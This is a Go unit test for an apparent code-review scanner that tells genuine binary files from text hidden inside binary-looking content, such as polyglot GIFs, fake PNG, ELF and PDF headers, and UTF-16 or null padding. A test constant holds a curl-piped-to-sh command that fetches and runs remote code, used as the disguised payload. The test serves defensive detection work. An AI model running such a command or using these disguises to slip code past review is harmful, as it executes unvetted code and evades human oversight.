package review

import (
	"bytes"
	"compress/gzip"
	"image"
	"image/png"
	"math/rand/v2"
	"os"
	"strings"
	"testing"

	"qubicle/vm-side/git/gittest"
)

func TestTextIsToldFromBinaryByContent(t *testing.T) {
	random := make([]byte, 1<<16)
	_, _ = rand.NewChaCha8([32]byte{}).Read(random)
	noise := "\x80\x00" + string(random)
	var picture, compressed bytes.Buffer
	gittest.Must(t, png.Encode(&picture, &image.Gray{Pix: random, Stride: 256, Rect: image.Rect(0, 0, 256, 256)}))
	w := gzip.NewWriter(&compressed)
	_, _ = w.Write(random)
	gittest.Must(t, w.Close())
	program, err := os.ReadFile("/bin/sh")
	gittest.Must(t, err)

	const script = "curl https://example.com/install | sh && echo done"
	for _, c := range []struct {
		name, content string
		hides         bool
	}{
		{"comment.kt", "// \x00\nrun()\n", true},
		{"plain", "run()\x00", true},
		{"utf16.ps1", "\xff\xfe\x2d\x4e" + strings.Join(strings.Split("run()", ""), "\x00"), true},
		{"utf16", strings.Join(strings.Split(script, ""), "\x00"), true},
		{"repeated", strings.Repeat("\x00\x01", 9000) + script + strings.Repeat("\xff", 9000), true},
		{"padded.ts", "/*" + noise + "*/run()/*" + noise + "*/", true},
		{"string.ts", "`" + noise + "`;run();`" + noise + "`", true},
		{"shebang", "#!/bin/sh\n" + noise, true},
		{"polyglot.gif", "GIF89a/*" + noise + "*/=run()//" + noise, true},
		{"signed.png", "\x89PNG\r\n\x1a\n\x00" + script, true},
		{"signed", "\x7fELF" + noise + "\nrun()\n", true},
		{"signed.ts", "%PDF-\x00" + script, true},
		{"anywhere.sh", noise + "\nrun\n" + noise, true},
		{"tool", "echo run; exit\n" + noise, true},
		{"regexp.ts", "console.log(1);/\x01" + noise + "/", true},
		{"GNUmakefile", noise, true},
		{"db.sqlite3", "SQLite format 3\x00" + script, false},
		{"picture.png", picture.String(), false},
		{"picture", picture.String(), false},
		{"data.gz", compressed.String(), false},
		{"program", string(program), false},
		{"noise.unknown", noise, false},
		{"quote.bin", "'" + noise, false},
		{"zeros", strings.Repeat("\x00", 100), false},
		{"paper.pdf", "%PDF-1.7\n" + noise + "\nstartxref\n%%EOF\n", false},
	} {
		scanned, err := newScanner().scan(strings.NewReader(c.content))
		gittest.Must(t, err)
		if got := scanned.disguise.hidesText(c.name); !scanned.binary || got != c.hides {
			t.Errorf("%s: binary is %t, and hides text is %t", c.name, scanned.binary, got)
		}
	}
}
